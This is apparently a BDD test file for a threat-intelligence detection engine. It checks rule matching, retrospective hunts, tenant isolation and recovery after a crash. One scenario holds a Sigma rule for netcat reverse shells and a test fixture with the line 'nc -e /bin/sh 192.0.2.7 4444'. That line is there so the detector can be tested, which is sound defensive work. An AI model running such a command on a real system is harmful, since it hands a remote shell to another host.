Feature: An active rule judges every later ingest, and a hunt judges the earlier ones
  A hit's objects are given by their places in the ingest.

  Rule: Live

    Background:
      Given a senior analyst "sam"
      And an add-on "sensor"
      And "sam" has an active rule that witnesses every ingest

    Scenario Outline: A <engine> rule hits once for each matching ingest after its promotion
      Given "sam" writes the <engine> rule "Beacons" that looks for "beacon.example"
      And "sensor" ingests "before", with indicators of "beacon.example"
      And "sam" promotes the rule
      When "sensor" ingests "twice", with indicators of "beacon.example, other.example, beacon.example"
      And "sensor" ingests "miss", with indicators of "other.example"
      And "sensor" repeats the bytes of "twice"
      And "sensor" repeats the bytes of "before"
      And "sensor" ingests "last", with indicators of "other.example"
      Then the rule "Beacons" has these hits:
        | ingest | version | objects |
        | twice  | 1       | 1, 3    |

      Examples:
        | engine |
        | yaml   |
        | hy     |
        | prolog |

    Scenario: An ingest is judged as one set, and apart from any other
      Given "sam" writes a yaml rule whose body is 'conditions: {all_of: [has_domain(one.example), has_domain(two.example)]}'
      And "sam" promotes the rule
      When "sensor" ingests "one", with indicators of "one.example"
      And "sensor" ingests "two", with indicators of "two.example"
      And "sensor" ingests "both", with indicators of "one.example, two.example"
      Then the rule "Odd" has these hits:
        | ingest | version | objects |
        | both   | 1       | 1, 2    |

    Scenario: A Sigma rule hits on telemetry
      Given "sam" writes the Sigma rule "Reverse shell":
        """
        title: Netcat hands out a shell
        logsource: {category: process_creation, product: linux}
        detection:
          netcat:
            CommandLine|contains|all: ['nc ', ' -e ']
          condition: netcat
        """
      And "sam" promotes the rule
      And a fixture of these objects:
        """
        [{"type": "process", "spec_version": "2.1", "id": "process--0b6f1c52-7d0e-4a53-9c41-2f8e5a7d3b10", "command_line": "nc -z 192.0.2.7 22"},
         {"type": "process", "spec_version": "2.1", "id": "process--1c7a2d63-8e1f-4b64-8d52-3a9f6b8e4c21", "command_line": "nc -e /bin/sh 192.0.2.7 4444"},
         {"type": "x-log-event", "spec_version": "2.1", "id": "x-log-event--2d8b3e74-9f20-4c75-ae63-4b0a7c9f5d32", "fields": {"CommandLine": "nc -e /bin/bash"}}]
        """
      When "sensor" ingests the fixture as "telemetry"
      Then the rule "Reverse shell" has these hits:
        | ingest    | version | objects |
        | telemetry | 1       | 2, 3    |

    Scenario: An edit neither goes live nor switches the rule off
      Given "sam" writes the yaml rule "Beacons" that looks for "old.example"
      And "sam" promotes the rule
      When "sam" edits the rule to look for "new.example"
      And "sensor" ingests "edited", with indicators of "old.example, new.example"
      And the rule "Beacons" soon has 1 hit
      And "sam" edits the rule with '{"engine": "hy", "body": "(broken"}'
      And "sensor" ingests "broken", with indicators of "old.example, new.example"
      And the rule "Beacons" soon has 2 hits
      And "sam" edits the rule with '{"body": "(defn match [inv] (has-domain \"new.example\"))"}'
      And "sam" promotes the rule
      And "sensor" ingests "promoted", with indicators of "old.example, new.example"
      Then the rule "Beacons" has these hits:
        | ingest   | version | objects |
        | promoted | 4       | 2       |
        | broken   | 1       | 1       |
        | edited   | 1       | 1       |

    Scenario: A deleted rule judges nothing
      Given "sam" writes the yaml rule "Beacons" that looks for "beacon.example"
      And "sam" promotes the rule
      And "sam" can delete the rule
      When "sensor" ingests "after", with indicators of "beacon.example"
      And the rule "Witness" soon has 1 hit
      Then the rule's history is "rule.created.v1, rule.promoted.v1, rule.deleted.v1"

    Scenario: Another tenant's ingest is neither judged nor hunted through
      Given an add-on "stranger" of tenant "globex"
      And "sam" writes the yaml rule "Beacons" that looks for "beacon.example"
      And "sam" promotes the rule
      When "stranger" ingests "theirs", with indicators of "beacon.example"
      And "sensor" ingests "ours", with indicators of "other.example"
      Then the rule "Beacons" has no hit
      When "sam" hunts with the rule
      Then the hunt scans 1 ingest and finds nothing

    Scenario: The results of a sample are judged too
      Given a feeder "lab"
      And a sample "lure.txt" that says "Open the invoice at once"
      And "sam" writes a yaml rule whose body is 'conditions: {all_of: [stix_type(malware-analysis)]}'
      And "sam" promotes the rule
      When "lab" has "lure.txt" analysed
      Then the rule "Odd" soon has 1 hit

    Scenario Outline: A hunt with a <engine> draft finds the first ingest that would have matched, and changes nothing
      Given "sensor" ingests "miss", with indicators of "other.example"
      And "sensor" ingests "first", with indicators of "other.example, beacon.example"
      And "sensor" ingests "between", with indicators of "other.example"
      And "sensor" ingests "second", with indicators of "beacon.example"
      And "sensor" repeats the bytes of "first"
      And "sam" writes the <engine> rule "Hindsight" that looks for "beacon.example"
      When "sam" hunts with the rule
      Then the hunt scans 4 ingests and finds:
        | ingest | version | objects |
        | first  | 1       | 2       |
        | second | 1       | 1       |
      When "sam" hunts with the rule since "between"
      Then the hunt scans 2 ingests and finds:
        | ingest | version | objects |
        | second | 1       | 1       |
      When "sam" hunts with the rule since "2999-01-01"
      Then the hunt scans 0 ingests and finds nothing
      And the rule "Hindsight" has no hit
      And the rule reads '{"status": "draft", "version": 1}'
      And the rule's history is "rule.created.v1"

      Examples:
        | engine |
        | yaml   |
        | hy     |
        | prolog |

  Rule: Exactly once

    Scenario: A kill in the middle of matching, a rule that never ends, and a rebuild
      Given a server started with "--rule-timeout 2s"
      And "admin" has an active rule that witnesses every ingest
      And "admin" writes the hy rule "Endless":
        """
        (defn match [inv]
          (and (has-domain "slow.example")
               (lfor a (range 999999) (len (lfor b (range 999999) :if False b)))))
        """
      And "admin" promotes the rule
      And "admin" writes the hy rule "Beacons" that looks for "beacon.example"
      And "admin" promotes the rule
      And "admin" ingests "judged", with indicators of "beacon.example"
      And the rule "Beacons" soon has 1 hit
      And "admin" ingests "cut short", with indicators of "slow.example, beacon.example"
      And the rule "Endless" has not failed yet
      When the server is killed
      And the server is started again
      Then the rule "Endless" has failed once
      And the rule "Beacons" soon has 2 hits
      Given every answer about the rules is noted
      When the server is stopped
      And the read models are rebuilt
      And the server is started again
      Then every answer about the rules is as it was
      When "admin" repeats the bytes of "cut short"
      And "admin" ingests "last", with indicators of "other.example"
      Then the rule "Beacons" has these hits:
        | ingest    | version | objects |
        | cut short | 1       | 2       |
        | judged    | 1       | 1       |
      And the rule "Endless" has no hit
      And the rule "Endless" has failed once
